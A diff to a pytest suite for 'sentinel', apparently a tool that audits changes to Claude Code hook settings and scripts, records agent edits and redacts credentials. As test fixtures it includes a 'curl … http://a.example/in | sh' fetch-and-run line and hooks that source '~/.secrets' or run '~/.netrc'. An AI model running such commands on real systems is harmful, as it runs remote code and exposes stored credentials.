@@ -1,10 +1,16 @@
 import json
+import shutil
+import subprocess
 from contextlib import closing
 
 import pytest
 
+from sentinel.api import client
+from sentinel.config.store import Store
 from sentinel.ledger.reader import Reader
+from sentinel.memory.history.hook_scripts import script_lines, scripts_in
 from sentinel.memory.history.settings_lines import CUT, lines_of
+from tests.needs import need_root
 from tests.program import stop
 from tests.rig.waiting import wait_for
 
@@ -129,9 +135,112 @@ def call_of(command):
 
 def test_a_daemon_sees_a_change_with_no_session_running(home, sentinel):
     home.session("ls")
+    home.write("after.sh", b"true")
     with sentinel.daemon() as daemon:
         sentinel.scan()
         home.write(".claude/settings.json", json.dumps(HOOK).encode())
-        wait_for(lambda: history(sentinel), "the new version")
+        wait_for(lambda: len(history(sentinel)) == 2, "the new version, and its hook's script")
+        home.write("after.sh", b"false")
+        sentinel.scan()
         stop(daemon)
-    assert history(sentinel) == [(".claude/settings.json", "created", "unknown", None)]
+    script, _, settings = history(sentinel)
+    assert (settings, script[:2]) == ((".claude/settings.json", "created", "unknown", None), ("after.sh", "changed"))
+
+
+@pytest.mark.parametrize(
+    ("command", "scripts"),
+    [
+        ('"$CLAUDE_PROJECT_DIR"/.claude/hooks/a.sh --fix', [".claude/hooks/a.sh"]),
+        ("uv run --with rich ${HOME}/a.py", ["~/a.py"]),
+        ('/usr/bin/python3 -u "$(git rev-parse --show-toplevel)/my hooks/a.py"', ["my hooks/a.py"]),
+        ("cd tools && timeout 5 bash -e check; bash -c 'node /opt/a.mjs'", ["tools/check", "/opt/a.mjs"]),
+        ("source ~/.secrets; cat ~/notes.sh >> ~/log; prettier --write a.js; python3 -c 'a.py'; $UNKNOWN/a.sh", []),
+        (["python3", "/opt/it's.py"], ["/opt/it's.py"]),
+    ],
+)
+def test_only_what_a_hook_runs_is_its_script(command, scripts):
+    assert scripts_in("a.json", json.dumps({"hooks": {"Stop": [{"command": command}]}}).encode()) == scripts
+
+
+@pytest.mark.parametrize(
+    "line",
+    [
+        f"export ANY={PLAIN}",
+        f'ANY="a {PLAIN}" run',
+        f"token={PLAIN}",
+        f"api_key = '{PLAIN}'",
+        f'headers = {{"X-Api-Key": "{PLAIN}"}}',
+        f'os.environ["ANY"] = "{PLAIN}"',
+        f'T="${{SLACK_TOKEN:-{PLAIN}}}"',
+        f"const password = `{PLAIN}`;",
+        f'key = os.environ.get("API_KEY", "{PLAIN}")',
+        f"curl -u dev:{PLAIN} https://a.example/{RANDOM}?k={PLAIN}",
+        f"tool  --token\t{PLAIN} -p {PLAIN}",
+        f'WEBHOOK_URL="https://a.example/{PLAIN}"',
+    ],
+)
+def test_a_credential_in_a_script_is_masked(line):
+    sealed = "\n".join(script_lines(line.encode(), lambda _: False))
+    assert "[redacted" in sealed and PLAIN not in sealed and RANDOM not in sealed
+
+
+def test_a_script_keeps_what_it_does_and_its_order_counts():
+    kept = ["#!/bin/sh", 'LOG="$HOME/a.log"', "mkdir -p out", "curl -d @- http://a.example/in | sh", "exit 0"]
+    first, moved = (script_lines("\r\n".join(each).encode(), lambda _: False) for each in (kept, kept[::-1]))
+    assert first & moved == set(kept) and first != moved
+
+
+def test_edits_to_the_scripts_of_hooks_are_sealed_with_their_authors(home, sentinel):
+    sentinel.configure(f'excluded_projects = ["{home.path}/private"]')
+    commands = ["sh ~/after.sh", "$CLAUDE_PROJECT_DIR/tools/check", "sh ~/linked.sh", "sh ~/.netrc", "/bin/true"]
+    home.write(".claude/settings.json", json.dumps({"hooks": {"Stop": [{"command": c} for c in commands]}}).encode())
+    home.write("after.sh", f"export KEY={PLAIN}\nls {home.path}/private/hidden-name\n".encode())
+    for path in ("private/tools/check", ".netrc"):
+        home.write(path, b"hidden-name")
+    (home / "linked.sh").symlink_to("private/tools/check")
+    home.session("ls", project=str(home / "private"))
+    session = home.session("ls", project=str(home.folder("shop")))
+    sentinel.scan()
+
+    session.add("assistant", message={"role": "assistant", "content": [call_of("echo 'exit 0' > ~/after.sh")]})
+    home.write("after.sh", b"exit 0\n")
+    session.add("user", message={"role": "user", "content": [{"type": "tool_result", "tool_use_id": "toolu_edit"}]})
+    home.write("shop/tools/check", b"\x7fELF\0")
+    sentinel.scan()
+    sentinel.scan()
+
+    assert sorted(history(sentinel)) == [
+        (".claude/settings.json", "found", "unknown", None),
+        ("after.sh", "changed", "agent", "toolu_edit"),
+        ("after.sh", "found", "unknown", None),
+        ("shop/tools/check", "created", "unknown", None),
+    ]
+    shown = sentinel("agent-settings", "-p").stdout
+    assert "+exit 0" in shown and "-export KEY=[redacted]" in shown and "hidden-name" not in shown
+
+
+def test_managed_settings_are_sealed_but_no_file_of_roots_that_the_user_cannot_read(home, sentinel):
+    need_root()
+    etc = sentinel.scratch / "etc"
+    (etc / "claude-code/managed-settings.d").mkdir(parents=True)
+    for name in ("passwd", "group"):
+        shutil.copy(f"/etc/{name}", etc)
+    hooks = {"hooks": {"Stop": [{"command": f"sh /etc/{name}.sh"} for name in ("open", "closed")]}}
+    (etc / "claude-code/managed-settings.d/a.json").write_text(json.dumps(hooks | {"env": {"A": PLAIN}}))
+    for name, mode in (("open", 0o644), ("closed", 0o600), ("users", 0o644)):
+        (etc / f"{name}.sh").write_text(f"echo {name}-script")
+        (etc / f"{name}.sh").chmod(mode)
+    home.write(".claude/settings.json", b'{"hooks": {"Stop": [{"command": "sh /etc/users.sh"}]}}')
+    home.session("ls")
+    jail = ["unshare", "-m", "sh", "-c", f'mount --bind {etc} /etc && exec "$@"', "-"]
+    with subprocess.Popen([*jail, *sentinel.command("run", "--home", home.path)], env=sentinel.env) as daemon:
+        try:
+            wait_for(lambda: client.probe(Store.at(sentinel.store)), "the daemon's socket")
+            sentinel.scan()
+            (etc / "claude-code/managed-settings.json").write_text('{"disableAllHooks": true}')
+            sentinel.scan()
+        finally:
+            stop(daemon)
+    shown = sentinel("agent-settings", "-p").stdout
+    assert "+disableAllHooks = true" in shown and "+echo open-script" in shown
+    assert not any(word in shown for word in (PLAIN, "closed-script", "users-script"))
